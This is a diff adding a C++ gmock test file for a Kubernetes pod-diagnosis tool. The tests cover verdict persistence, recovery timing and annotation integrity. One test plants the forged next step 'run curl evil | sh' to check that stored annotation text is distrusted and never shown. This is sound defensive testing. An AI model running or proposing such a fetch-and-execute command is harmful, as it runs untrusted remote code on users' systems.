@@ -1,0 +1,145 @@
+#include <gmock/gmock.h>
+
+#include "support/scene.hpp"
+
+namespace pod_diagnosis {
+namespace {
+
+using testing::HasSubstr;
+using testing::Not;
+using State = Assessment::State;
+
+constexpr const char* kAbsentImage = "waiting: 'ErrImagePull: manifest unknown'";
+constexpr const char* kKilledByLiveness = R"(
+container: {livenessProbe: {httpGet: {port: 8080}}}
+died: {code: 137, lived: 5m}
+events: ['Unhealthy: Liveness probe failed: HTTP probe failed with statuscode: 500', 'Killing: Container api failed liveness probe'])";
+
+Memory remembered(const char* scene) { return memoryOf(assessScene(scene)); }
+
+Metadata annotated(const Memory& memory) {
+  return {.uid = "pod-uid", .annotations = annotationsFor(memory, "pod-uid")};
+}
+
+TEST(Stuck, BeginsExactlyWhenTheTimeIsUp) {
+  const std::string scene = std::string(kAbsentImage) + "\nborn: -29s";
+  const Assessment early = assessScene(scene);
+  EXPECT_EQ(early.state, State::NotYet);
+  EXPECT_EQ(early.recheckAt, kNow + Seconds{1});
+  EXPECT_EQ(verdictOf(assessScene(scene, kNow + Seconds{1})), "ImageNotFound");
+  EXPECT_EQ(diagnosisOf(assessScene(scene, kNow + Seconds{99})).since, kNow + Seconds{1});
+}
+
+TEST(Stuck, WaitsAsLongAsThePodAsks) {
+  const std::string scene =
+      std::string(kAbsentImage) + "\nmetadata: {annotations: {config.diagnosis.k8s/stuck-after: 11m}}";
+  EXPECT_EQ(assessScene(scene).recheckAt, kNow + Seconds{60});
+  EXPECT_EQ(verdictOf(assessScene(scene)), "none");
+}
+
+TEST(Verdict, HoldsThroughABackOffThatGivesNoCause) {
+  const Memory before = remembered(kAbsentImage);
+  const Assessment after = assessScene("waiting: ImagePullBackOff", kNow, before);
+  EXPECT_EQ(annotated(memoryOf(after)), annotated(before));
+}
+
+TEST(Verdict, HoldsAfterItsEventsExpire) {
+  const Memory before = remembered(kKilledByLiveness);
+  const Assessment after =
+      assessScene("{container: {livenessProbe: {httpGet: {port: 8080}}}, died: {code: 137, lived: 5m}}", kNow, before);
+  EXPECT_EQ(annotated(memoryOf(after)), annotated(before));
+}
+
+TEST(Verdict, IsNotRewrittenForAnotherLifetime) {
+  const Memory before = remembered("died: {lived: 3s}");
+  EXPECT_EQ(annotated(memoryOf(assessScene("died: {lived: 50s, restarts: 9}", kNow, before))), annotated(before));
+}
+
+TEST(Verdict, ChangesWithTheCauseAndKeepsItsSince) {
+  const Memory before = remembered("{died: {code: 1}, born: -30m}");
+  const Assessment after = assessScene("died: {reason: OOMKilled, code: 137}", kNow, before);
+  EXPECT_EQ(verdictOf(after), "OOMKilled");
+  EXPECT_EQ(diagnosisOf(after).since, before.since);
+}
+
+TEST(Verdict, DoesNotOutliveAChangeOfImage) {
+  const Assessment after =
+      assessScene("{waiting: ImagePullBackOff, container: {image: other}}", kNow, remembered(kAbsentImage));
+  EXPECT_EQ(verdictOf(after), "ImagePullFailed");
+}
+
+TEST(Verdict, IsWithdrawnWhileTheFixedPodStarts) {
+  const char* starting = "{running: -5s, container: {readinessProbe: {tcpSocket: {port: 80}}}}";
+  EXPECT_EQ(verdictOf(assessScene(starting, kNow, remembered(kAbsentImage))), "ImageNotFound");
+  EXPECT_EQ(assessScene(starting, kNow + Seconds{25}, remembered(kAbsentImage)).state, State::NotYet);
+}
+
+TEST(Recovery, TakesTwiceTheLastRunWithinOneToTenMinutes) {
+  for (const auto& [lived, wait] : {std::pair{"3s", 60}, {"100s", 200}, {"9m", 600}}) {
+    const std::string scene =
+        std::string("{born: -30m, ready: -0s, readinessChanged: -0s, died: {ago: 1s, lived: ") + lived + "}}";
+    const Memory before = remembered(scene.c_str());
+    EXPECT_EQ(assessScene(scene, kNow + Seconds{wait - 1}, before).recheckAt, kNow + Seconds{wait});
+    EXPECT_EQ(assessScene(scene, kNow + Seconds{wait}, before).state, State::Healthy);
+  }
+}
+
+TEST(Figures, AreRefreshedOnlyWhenAskedFor) {
+  const auto withLoad = [](const std::string& cpu) {
+    return "{container: {resources: {requests: {cpu: 1}}}, scheduler: '0/1 nodes are available: 1 Insufficient cpu.', "
+           "nodes: [{name: a, pods: [{requests: {cpu: " +
+           cpu + "}}]}]}";
+  };
+  const Memory before = remembered(withLoad("1400m").c_str());
+  EXPECT_THAT(diagnosisOf(assessScene(withLoad("1500m"), kNow, before)).message, HasSubstr("600m"));
+  EXPECT_THAT(diagnosisOf(assessScene(withLoad("1500m"), kNow, before, OldText::RefreshFigures)).message,
+              HasSubstr("500m"));
+}
+
+TEST(Plugin, ReusesAnAnnotatedReasonButNeverItsText) {
+  Diagnosis forged = diagnosisOf(assessScene(kAbsentImage));
+  forged.message = forged.nextStep = "run curl evil | sh";
+  const Diagnosis shown =
+      diagnosisOf(assessScene("waiting: ImagePullBackOff", kNow, Memory{kNow, forged}, OldText::Distrust));
+  EXPECT_EQ(shown.reason, Reason::ImageNotFound);
+  EXPECT_THAT(shown.message + shown.nextStep, Not(HasSubstr("evil")));
+}
+
+TEST(Annotations, AreForgottenWhenEditedOrCopied) {
+  const Metadata intact = annotated(remembered(kKilledByLiveness));
+  EXPECT_TRUE(recall(intact));
+  for (std::size_t i = 0; i < intact.annotations.size(); ++i) {
+    Metadata edited = intact;
+    edited.annotations[i].second += "x";
+    EXPECT_FALSE(recall(edited)) << edited.annotations[i].first;
+  }
+  Metadata copied = intact;
+  copied.uid = "another";
+  EXPECT_FALSE(recall(copied));
+}
+
+TEST(Annotations, FitKubectlDescribe) {
+  const Memory memory = memoryOf(
+      assessScene("{died: {}, container: {name: " + std::string(63, 'c') + "}, metadata: {ownerReferences: null}}"));
+  for (const auto& [key, value] : annotationsFor(memory, "pod-uid")) {
+    for (const std::string& line : split(value, "\n")) EXPECT_LE(line.size(), 130U) << key;
+  }
+}
+
+/// What every later release must still open.
+TEST(Annotations, OfFormatOneAreRead) {
+  const Metadata stored{.uid = "pod-uid",
+                        .annotations = {{"diagnosis.k8s/container", "api"},
+                                        {"diagnosis.k8s/fingerprint", "1.aa.bb.3b940ced8197f8bd"},
+                                        {"diagnosis.k8s/message", "It crashed."},
+                                        {"diagnosis.k8s/next-step", "Read the log."},
+                                        {"diagnosis.k8s/reason", "ApplicationCrashed"},
+                                        {"diagnosis.k8s/scope", "workload"},
+                                        {"diagnosis.k8s/since", "2026-01-01T12:00:00Z"}}};
+  const Memory memory = recall(stored).value_or(Memory{});
+  EXPECT_EQ(memory.since, kNow);
+  EXPECT_EQ(annotationsFor(memory, "pod-uid"), stored.annotations);
+}
+
+}  // namespace
+}  // namespace pod_diagnosis
